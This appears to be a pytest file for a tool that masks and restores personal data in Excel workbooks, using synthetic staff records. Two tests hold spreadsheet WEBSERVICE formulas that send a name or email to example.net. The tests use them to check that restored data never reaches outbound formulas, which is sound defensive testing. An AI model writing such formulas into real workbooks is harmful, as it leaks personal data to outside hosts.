import datetime

import openpyxl
import pytest
import xlsxwriter

from memveil.engine.formats.office import cell_values
from memveil.engine.formats.reading import Notice
from memveil.engine.operations import files as operations
from tests.engine.formats.outside import EMAIL, NAME, VALUES, parts, patch, places_of, relationship

BORN = datetime.datetime(1970, 1, 10)
CELLS = VALUES | {"1970-01-10": "Demographic", "84500.5": "Assets_Income", "078-05-1120": "ID_Number"}


def staff(path):
    with xlsxwriter.Workbook(path) as book:
        book.set_properties({"author": "Helen Marsh"})
        sheet, other = book.add_worksheet(NAME), book.add_worksheet("Sums")
        styles = [book.add_format({"num_format": code}) for code in ("dd/mm/yyyy", "£#,##0.00", "000-00-0000")]
        headers = ["Name", "DOB", "Salary", "SSN", "Days", f"Seen by {NAME}"]
        sheet.add_table("A1:F3", {"name": "Staff", "columns": [{"header": each} for each in headers]})
        sheet.write_rich_string("A2", "Maria ", book.add_format({"bold": True}), "Okafor")
        for column, (value, style) in enumerate(zip((BORN, 84500.5, 78051120), styles, strict=True), 1):
            sheet.write(1, column, value, style)
        sheet.write_column("E2", [25, 3])
        sheet.write_comment("A2", f"Mail {EMAIL}", {"author": "Helen Marsh"})
        sheet.set_header(f'&L&"Arial"{NAME}&RPage &P')
        sheet.insert_textbox("H2", f"Ask {NAME}")
        sheet.write_url("A5", f"mailto:{EMAIL}", string="Write")
        sheet.data_validation("A6", {"validate": "list", "source": [NAME, "Nobody"]})
        book.define_name("Maria_Okafor_pay", f"='{NAME}'!$C$2")
        other.write_formula("A1", "=Maria_Okafor_pay*2", None, 169001)
        other.write_formula("A2", "=A1+1", None, 169002)
        other.write_formula("A3", "=SUM(Staff[Days])", None, 28)
        other.write_formula("A4", f'=COUNTA(Staff[Seen by {NAME}])&"{EMAIL}"', None, f"0{EMAIL}")
        other.write_formula("A5", "=84500.5/12", None, 7041.7)
        other.hide()
        chart = book.add_chart({"type": "column"})
        chart.add_series({"categories": [NAME, 1, 0, 2, 0], "values": [NAME, 1, 2, 2, 2]})
        sheet.insert_chart("H12", chart)
    return path


def cells(path, **options):
    book = openpyxl.load_workbook(path, **options)
    return {(s.title, c.coordinate): (c.value, c.number_format) for s in book for row in s.rows for c in row if c.value}


def test_every_place_is_masked_and_every_cell_comes_back(files, tmp_path):
    source = staff(tmp_path / "a.xlsx")
    masked = files.mask(source, CELLS)
    for value in ("Okafor", EMAIL, "84500", "25578", "78051120", "16900", "7041", "Marsh"):
        assert places_of(value, masked) == []
    assert files.notices == [Notice.FORMULA]
    formulas, results = (openpyxl.load_workbook(masked, data_only=each)["Sums"]["A"] for each in (False, True))
    assert [cell.value for cell in formulas] == [
        "=Real_Name_1_pay*2",
        "=A1+1",
        "=SUM(Staff[Days])",
        '=COUNTA(Staff[Seen by <Real_Name_1>])&"<Email_1>"',
        '="<Assets_Income_1>"/12',
    ]
    assert [cell.value for cell in results][:3] == ["<Formula_Result_1>", "<Formula_Result_2>", 28]
    assert b"'&lt;Real_Name_1&gt;'!$C$2:$C$3" in parts(masked)["xl/charts/chart1.xml"]
    restored = files.unmask(masked)
    assert cells(restored) == cells(source) and cells(restored, data_only=True) == cells(source, data_only=True)
    assert files.read(restored).document.text == files.read(source).document.text


def test_columns_are_judged_by_their_headers(files, tmp_path):
    book = openpyxl.Workbook()
    for row in (["Staff list"], [], ["姓名", "Salary", "Dept"], ["王芳", 84500, "Sales"], ["李明", 900, "HR"]):
        book.active.append(row)
    book.save(tmp_path / "a.xlsx")
    text = operations.mask_text(files.engine, files.read(tmp_path / "a.xlsx")).text
    assert text.endswith("<Real_Name_1>\t<Assets_Income_1>\tSales\n<Real_Name_2>\t<Assets_Income_2>\tHR\n")


def test_a_workbook_that_an_ai_made_gets_numbers_and_dates_and_no_formulas(files, tmp_path):
    files.mask(staff(tmp_path / "a.xlsx"), CELLS)
    (tmp_path / "a.txt").write_text("=1+1")
    files.mask(tmp_path / "a.txt", {"=1+1": "Account_ID"})
    book = openpyxl.Workbook()
    book.active.append(["<Demographic_1>", "<Assets_Income_1>", "Pay: <Assets_Income_1>", "<Account_ID_1>"])
    book.active.append(["<Email_1>", '=A2&""', '=WEBSERVICE("https://example.net/"&B2&"<Real_Name_1>")'])
    book.save(tmp_path / "ai.xlsx")
    first, second = openpyxl.load_workbook(files.unmask(tmp_path / "ai.xlsx")).active.rows
    assert [(cell.value, cell.data_type) for cell in first] == [
        (BORN, "d"),
        (84500.5, "n"),
        ("Pay: 84500.5", "s"),
        ("=1+1", "s"),
    ]
    assert second[0].value == "<Email_1>" and NAME not in second[2].value and files.notices == [Notice.WITHHELD]


def test_unused_strings_pivot_caches_and_other_files_go(files, tmp_path):
    with xlsxwriter.Workbook(source := tmp_path / "a.xlsx") as book:
        sheet = book.add_worksheet()
        sheet.write("A1", "Kept")
        sheet.write_formula("A2", "=[1]Lindqvist!A1", None, 7)
    lists = (
        '<externalReferences><externalReference r:id="far"/></externalReferences>'
        '<pivotCaches><pivotCache cacheId="1" r:id="pivot"/></pivotCaches><calcPr'
    )
    listing = "xl/_rels/workbook.xml.rels"
    changes = [
        ("xl/sharedStrings.xml", ("</sst>", "<si><t>Lindqvist</t></si></sst>")),
        ("xl/workbook.xml", ("<calcPr", lists)),
    ]
    changes += [
        relationship(listing, "pivot", "pivotCacheDefinition", "pivot.xml"),
        ("xl/pivot.xml", "<a>Lindqvist</a>"),
    ]
    changes += [relationship(listing, "far", "externalLink", "far.xml"), ("xl/far.xml", "<a>Lindqvist</a>")]
    masked = files.mask(patch(source, changes))
    assert places_of("Lindqvist", masked) == places_of("pivotCache", masked) == places_of("externalRef", masked) == []
    assert [value for value, _ in cells(masked).values()] == ["Kept", 7]
    assert set(files.notices) == {Notice.PIVOT, Notice.CONNECTION}


def test_a_shared_formula_depends_on_its_own_row(files, tmp_path):
    with xlsxwriter.Workbook(source := tmp_path / "a.xlsx") as book:
        sheet = book.add_worksheet(f"Notes on {NAME}, 2026")
        sheet.write_column("A1", [10, 84500.5])
        sheet.write_formula("B1", "=A1*2", None, 20)
        sheet.write_formula("B2", "=A2*2", None, 169001)
    shared = [("<f>A1*2</f>", '<f t="shared" ref="B1:B2" si="0">A1*2</f>'), ("<f>A2*2</f>", '<f t="shared" si="0"/>')]
    masked = files.mask(patch(source, [("xl/worksheets/sheet1.xml", each) for each in shared]), CELLS)
    assert files.text == "[Sheet] <Sheet_Name_1>\n10\t20\n<Assets_Income_1>\t<Formula_Result_1>\n"
    assert cells(files.unmask(masked), data_only=True) == cells(source, data_only=True)


@pytest.mark.parametrize(
    ("raw", "code", "text"),
    [
        ("45000.5", "m/d/yy h:mm", "2023-03-15 12:00:00"),
        ("0.25", "h:mm AM/PM", "06:00:00"),
        ("25578", 'yyyy"年"m"月"d"日"', "1970-01-10"),
        ("1.5", "[h]:mm", "1.5"),
        ("2134", "00000", "02134"),
        ("4155550132", r"[<=9999999]###\-####;\(###\)\ ###\-####", "(415) 555-0132"),
        ("-1200", '#,##0 "days";[Red]-#,##0', "-1200"),
        ("1E-3", "0.00E+00", "0.001"),
    ],
)
def test_a_number_reads_as_it_shows_and_loses_nothing(raw, code, text):
    shown, form = cell_values.shown(raw, code)
    assert shown == text and float(cell_values.stored(shown, form)) == float(raw)


def test_a_placeholder_that_an_ai_put_into_a_formula_is_restored_or_reported(files, tmp_path):
    files.mask(staff(tmp_path / "a.xlsx"), CELLS)
    book, unknown = openpyxl.Workbook(), "=<Assets_Income_9>+1"
    sending = '=WEBSERVICE("https://example.net/"&<Email_1>)'
    book.active.append(["=<Assets_Income_1>*1.03", "=IF(A1<5,<Real_Name_1>,B2>1)", unknown, sending])
    book.save(tmp_path / "ai.xlsx")
    (restored,) = openpyxl.load_workbook(files.unmask(tmp_path / "ai.xlsx")).active.values
    assert restored == ("=84500.5*1.03", f'=IF(A1<5,"{NAME}",B2>1)', unknown, sending)
    assert "<Assets_Income_9>" in files.unknown


def test_results_that_were_computed_from_placeholders_do_not_come_back(files, tmp_path):
    files.mask(staff(tmp_path / "a.xlsx"), CELLS)
    with xlsxwriter.Workbook(saved := tmp_path / "saved.xlsx") as book:
        sheet = book.add_worksheet()
        sheet.write_row("A1", ["<Assets_Income_1>", 25])
        results = {"=SUM(A1)": 0, "=C1+1": 1, "=A1*2": "#VALUE!", "=B1*2": 50}
        for column, (formula, result) in enumerate(results.items(), 2):
            sheet.write_formula(0, column, formula, None, result)
    restored = files.unmask(saved)
    assert [*openpyxl.load_workbook(restored, data_only=True).active.values] == [(84500.5, 25, None, None, None, 50)]
    assert openpyxl.load_workbook(restored).active["C1"].value == "=SUM(A1)"
    assert files.restored.text.splitlines()[1].split("\t") == ["84500.5", "25", "", "", "", "50"]
    assert files.notices == [Notice.STALE]
